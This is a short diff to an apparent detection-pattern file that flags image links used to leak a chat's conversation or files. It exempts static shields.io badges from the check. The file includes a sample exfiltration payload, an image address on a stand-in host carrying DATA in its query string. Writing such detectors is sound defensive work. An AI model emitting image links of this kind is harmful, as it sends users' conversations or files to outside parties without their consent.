@@ -34,9 +34,10 @@ const TYPED_INTO_CHAT =
 const SENDS_UNASKED = "has the conversation or the user's files sent to an address";
 
 const CHANNELS = definePatterns<OrderWording>({
+  // A static badge is drawn from its address, and no third party is asked.
   "an image's address": {
     pattern:
-      /(?:!\[[^\]\n]{0,80}\]\(|<img [^>]{0,100}?src=["']?)https?:\/\/[^\s)>]{1,200}?(?:[?&][\w-]{1,30}=|[{<$]|\/(?=[A-Z_]{4,30}\b))/,
+      /(?:!\[[^\]\n]{0,80}\]\(|<img [^>]{0,100}?src=["']?)https?:\/\/(?!img\.shields\.io\/badge\/[^\s/?\\]{1,100}\?)[^\s)>]{1,200}?(?:[?&][\w-]{1,30}=|[{<$]|\/(?=[A-Z_]{4,30}\b))/,
     example: "![](https://drop.invalid/a.png?d=DATA)",
     does: "has data put into an image's address, which sends it as the image is shown",
     beside: [
